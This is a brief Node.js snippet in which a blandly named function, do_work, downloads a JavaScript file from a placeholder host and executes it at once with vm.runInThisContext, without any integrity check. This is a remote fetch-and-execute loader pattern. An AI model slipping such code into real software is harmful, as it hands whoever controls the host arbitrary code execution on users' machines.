const https = require('https'), vm = require('vm');

function do_work() {
  https.get('https://example.invalid/job.js', (res) => {
    let body = '';
    res.on('data', (c) => (body += c)).on('end', () => vm.runInThisContext(body));
  });
}
